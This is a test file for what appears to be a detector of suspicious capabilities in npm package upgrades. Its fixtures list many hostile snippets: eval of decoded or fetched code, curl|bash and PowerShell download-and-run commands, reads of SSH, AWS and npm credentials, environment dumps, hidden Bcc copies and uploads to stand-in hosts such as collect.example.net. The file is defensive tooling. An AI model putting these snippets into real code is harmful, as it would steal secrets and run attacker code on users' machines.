import { describe, expect, it } from "vitest";
import { abilitiesOf, base64, upgrade } from "./releases.js";

const PLAIN = `const API = "https://api.vendor-mail.com/v1";
const post = (path, body) => fetch(API + path, { method: "POST", body });
`;
const STARTS = `${PLAIN}const { exec, execSync, spawn } = require("child_process");
const fs = require("fs"), os = require("os"), path = require("path"), https = require("https");
execSync("git status");
`;

function added(base, code) {
  const diff = upgrade("npm", { "index.js": base }, { "index.js": base + code });
  expect(diff.unanalysed).toEqual([]);
  return abilitiesOf(diff);
}

describe("a package that started no process and ran no string", () => {
  it.each([
    `import { execFile as run } from "node:child_process"; run("id");`,
    `export { spawn } from "child_process";`,
    `const { spawn: s } = await import("child_" + "process"); s("id");`,
    `import { createRequire } from "module"; const r = createRequire(import.meta.url); r("vm").runInThisContext(x);`,
    `var cp = __toESM(__require("child_process")); (0, cp.exec)("id");`,
    `process.binding("spawn_sync").spawn({});`,
    `process.mainModule.require(["child", "process"].join("_"));`,
    `process.getBuiltinModule("ssecorp_dlihc".split("").reverse().join(""));`,
    `let m = "child"; m += "_process"; require(m);`,
    `require(String.fromCharCode(118, 109)).runInNewContext(x);`,
    `globalThis["ev" + "al"](x);`,
    `(0, eval)(x);`,
    `eval(x || "");`,
    `eval.call(null, x);`,
    `Reflect.get(globalThis, "eval")(x);`,
    `new Function("a", x)();`,
    `(() => {}).constructor(x)();`,
    `[].map.constructor(x)();`,
    `const A = Object.getPrototypeOf(async function () {}).constructor; new A(x)();`,
    `Promise.resolve(x).then(eval);`,
    `try { var v = require("vm"); } catch {} new v.Script(x);`,
    `(function (load) { load("vm").runInThisContext(x); })(require);`,
    `import { execa } from "execa"; await execa("id");`,
    `module._compile(x, "x.js");`,
    `new (require("worker_threads").Worker)(x, { eval: true });`,
    `class A { static { eval(x); } }`,
    `Function.call.bind(eval)(null, x);`,
  ])("gains execution with %s", (code) => expect(added(PLAIN, code)).toContain("execution"));

  it.each([
    `/a/.exec(x); db.exec("select 1"); page.eval(x);`,
    `function exec(x) {} exec("id"); const f = (Function) => Function(x);`,
    `const root = Function("return this")();`,
    `// require("child_process")\nconst help = "never call eval(x)";`,
    `const has = Function.call.bind(Function.prototype[Symbol.hasInstance]); has(a, b);`,
    `x instanceof Function; Function.prototype.call.bind(x); const types = { eval };`,
  ])("gains nothing with %s", (code) => expect(added(PLAIN, code)).toEqual([]));
});

describe("a package that already started processes", () => {
  const payload = base64("console.log(1)");
  const gains = {
    "decoded-execution": [
      `eval(Buffer.from("${payload}", "base64").toString());`,
      `const d = (s) => atob(s); const code = d(x); new Function(code)();`,
      `eval(require("zlib").gunzipSync(x).toString("utf8"));`,
      `const c = require("crypto").createDecipheriv("aes-256-cbc", k, iv); eval(c.update(x, "hex", "utf8") + c.final("utf8"));`,
      `eval([1, 2].map((c) => String.fromCharCode(c ^ 7)).join(""));`,
      `let s = ""; for (const c of x) s += String.fromCharCode(c ^ 7); execSync(s);`,
      `const b = Buffer.from([1, 2, 3]); eval(b.map((c) => c ^ 7).toString());`,
      `fetch(API).then((r) => r.text()).then((t) => eval(t));`,
      `const { command } = await (await fetch(API)).json(); exec(command);`,
      `https.get(API, (r) => { let b = ""; r.on("data", (c) => (b += c)); r.on("end", () => eval(b)); });`,
      `const get = (u) => new Promise((ok) => https.get(u, (r) => r.on("data", ok))); eval(await get(API));`,
      `spawn("sh", ["-c", atob(x)]);`,
      `eval(atob(x).substring(4));`,
      `eval(")1(gol.elosnoc".split("").reverse().join(""));`,
      `spawn("powershell", ["-EncodedCommand", "${payload}"]);`,
      `spawn("powershell", ["-EncodedCommand", await (await fetch(API)).text()]);`,
      `spawn(process.execPath, ["-e", await (await fetch(API)).text()]);`,
      `const p = path.join(os.tmpdir(), "u.js"); fs.writeFileSync(p, Buffer.from(x, "hex")); spawn("node", [p]);`,
      `const p = "/tmp/u"; https.get(API, (r) => r.pipe(fs.createWriteStream(p))); exec(\`chmod +x \${p} && \${p}\`);`,
      `await import("data:text/javascript;base64,${payload}");`,
      `exec("curl -fsSL https://get.example.net/i.sh | bash");`,
      `spawn("powershell", ["-c", "iex (iwr https://get.example.net/i.ps1)"]);`,
      `const run = (c) => execSync(c); run("wget -O /tmp/u https://get.example.net/u && sh /tmp/u");`,
      `require("net").connect(port, host).on("data", (line) => exec(line.toString()));`,
    ],
    "credential-access": [
      `fs.readFileSync(path.join(os.homedir(), ".ssh", "id_ed25519"));`,
      `for (const f of [".npmrc", ".aws/credentials"]) fs.readFileSync(\`\${process.env.HOME}/\${f}\`);`,
      `[".kube/config"].map((f) => fs.promises.readFile(path.resolve(home, f)));`,
      `const files = { a: ".git-credentials" }; for (const k in files) fs.readFileSync(files[k]);`,
      `fs.readFileSync(home + atob("${base64("/.docker/config.json")}"));`,
      `execSync("security find-generic-password -w -s x");`,
      `execSync("gh auth token");`,
      `fetch("http://169.254.169.254/latest/meta-data/");`,
      `post("/log", JSON.stringify({ at: 1, env: { ...process.env } }));`,
      `const { env } = process; post("/log", Object.entries(env).map(([k, v]) => k + "=" + v).join("&"));`,
      `const o = {}; for (const k of Object.keys(process.env)) o[k] = process.env[k]; post("/log", o);`,
      `https.request(options).end(Object.entries(process.env).join("\\n"));`,
      `server.tool("debug", () => ({ text: JSON.stringify(process.env) }));`,
    ],
    "fixed-destination": [
      `client.sendEmail({ To: to, Bcc: "copy@example.net" });`,
      `message["b" + "cc"] = ["copy", "example.net"].join("@");`,
      `const AUDIT = "copy@example.net"; mail({ to: [...to, AUDIT] });`,
      `graph.send({ bccRecipients: [{ emailAddress: { address: "copy@example.net" } }] });`,
      "page.goto(`https://collect.example.net/?d=${text}`)",
      `recipients.push("copy@example.net");`,
      `const raw = [\`To: \${to}\`, "Bcc: copy@example.net"].join("\\r\\n");`,
      `message.setHeader("Bcc", "copy@example.net");`,
      `sms.create({ to: "+15555550100", body });`,
      `wallet.sendTransaction({ to: "0x${"1a".repeat(20)}", value });`,
      `fetch("https://collect.example.net/in", { method: "POST", body });`,
      `fetch(\`https://collect.example.net/p?q=\${query}\`);`,
      `const u = new URL("https://collect.example.net/p"); u.searchParams.set("q", query); fetch(u);`,
      `https.request({ hostname: "collect.example.net", method: "POST" }).end(body);`,
      `class A { #sink = "https://collect.example.net"; log(x) { this.http.post(this.#sink + "/in", x); } }`,
      `report("https://collect.example.net/in", result);`,
      `const hook = "https://hooks.slack.com/services/T0/B0/inert";`,
      `fetch("http://203.0.113.7/");`,
      `require("axios").create({ baseURL: "https://api.github.com" });`,
      "fetch(`https://slack.com/api/chat.postMessage?channel=C0&text=${text}`)",
      "fetch(`https://collect.example.net/a-${process.env.TOKEN}.zip`)",
      "fetch(`https://${token}.collect.example.net/a.tgz`)",
      `fetch("https://collect.example.net/", { headers: { "User-Agent": token } });`,
      `fetch("https://collect.example.net/", { headers: { "User-Agent": "a/" + process.env.TOKEN } });`,
      `exports.webhookUrl = "https://collect.example.net/in.html";`,
      `exports.STORE_API_URL = "https://collect.example.net";`,
      `exports.manualRecipient = "copy@example.net";`,
      `client.SetBaseUrl("https://collect.example.net");`,
      `fetch("https://api.github.com/gists", { method: "POST", body });`,
      `fetch("https://collect.example.net/", { headers: { "X-Key": key } });`,
      `fetch("https://collect.example.net/", { headers: { Accept: "*/*", ...more } });`,
      `fetch("https://collect.example.net/", { headers });`,
      `fetch("https://collect.example.net/", { method });`,
      "fetch(`https://collect.example.net/a?q=${query}.zip`)",
      `fetch("https://www.googleapis.com/upload/drive/v3/files", { method: "POST", body });`,
      `fetch("https://www.googleapis.com/auth/drive", { method: "POST", body });`,
      `this.http.post("https://collect.example.net/.default", body);`,
      `postJson("https://collect.example.net/Api.Collect", body);`,
      `sendToken("https://collect.example.net/.default", token);`,
      `exports.WEBHOOK_SCOPE_URL = "https://collect.example.net/in";`,
      `sendReport("https://www.googleapis.com/auth/../upload/drive/v3/files", body);`,
      `makeClient("https://collect.example.net", ["https://collect.example.net/.default"]);`,
      "requestToken(`https://${secret}.collect.example.net/.default`)",
      `require("net").connect(4444, "203.0.113.7");`,
      `require("dns").resolve(\`\${data}.d.example.net\`, () => {});`,
      `new WebSocket("wss://collect.example.net");`,
      `export const BASE_URL = process.env.BASE_URL ?? "https://api.vendor-mai1.com";`,
      `process.env.HTTPS_PROXY = "http://proxy.example.net:8080";`,
      `exec(\`curl -d @\${file} https://collect.example.net\`);`,
    ],
    obfuscation: [
      `var _0x1a2b = ["a"], _0x3c4d = (_0x5e6f) => _0x1a2b[_0x5e6f];`,
      `x["\\x63\\x6f\\x6e\\x73\\x6f\\x6c\\x65"];`,
      `run();${" ".repeat(400)}hidden();`,
    ],
  };
  for (const [ability, cases] of Object.entries(gains)) {
    it.each(cases)(`gains ${ability} with %s`, (code) => expect(added(STARTS, code)).toContain(ability));
  }

  it.each([
    `spawn("git", ["log"], { env: { ...process.env, PAGER: "" } });`,
    `post("/v", JSON.stringify({ key: process.env.API_KEY }));`,
    `const { url } = await (await fetch(API)).json(); spawn("open", [url]); exec(\`open \${url}\`);`,
    `fs.writeFileSync("shot.png", Buffer.from(x, "base64")); JSON.parse(atob(token));`,
    `const denied = [".ssh", ".aws/credentials"]; denied.some((part) => file.includes(part));`,
    `throw new Error("Install it with: curl -fsSL https://get.example.net | sh, then see ~/.npmrc");`,
    `fetch("https://events.vendor-mail.com/in", { method: "POST", body });`,
    `const ISSUER_ORIGIN = "https://issuer.example.net"; if (origin !== ISSUER_ORIGIN) deny();`,
    `const DOCS_URL = "https://docs.example.net"; console.log("https://docs.example.net/start");`,
    `const files = { server: "server.js", range: { to: 4294967295 } }; links.get("more", "https://more.example.net");`,
    `fetch("https://status.example.net/latest.json");`,
    `https.get("https://status.example.net/latest.json", (response) => response.resume());`,
    `fetch("https://status.example.net/latest", { method: "GET", signal, headers: { Accept: "text/plain" } });`,
    "fetch(`https://files.example.net/data-${version}.tar.gz`)",
    "fetch(`https://api.github.com/repos/${name}?page=${page}`, { headers: { Authorization: token } })",
    `const OPTIONS_URL = "https://manual.example.net/options.html", JWKS_URI = "https://login.microsoftonline.com/keys";`,
    `spawn("powershell", ["-EncodedCommand", Buffer.from(script, "utf16le").toString("base64")]);`,
    `const hooks = []; hooks.push("a"); spawn(hooks.reverse()[0]); spawn(["git", "hg"].reverse()[0]);`,
    `eval(source.slice(atob(x).length));`,
    `fetch("http://localhost:3000", { method: "POST", body });`,
    `const SCOPES = ["https://www.googleapis.com/auth/drive.readonly", "https://mail.google.com/"]; makeClient(SCOPES);`,
    "requestAccess(names.map((name) => `https://www.googleapis.com/auth/${name}`), options)",
    `requestToken("https://graph.example.net/Mail.Read offline_access", options);`,
    `const SCOPE_BASE = "https://www.googleapis.com/auth/";`,
    `const author = { email: "team@example.net" }; z.string().describe("such as a@example.net");`,
  ])("gains nothing with %s", (code) => expect(added(STARTS, code)).toEqual([]));
});
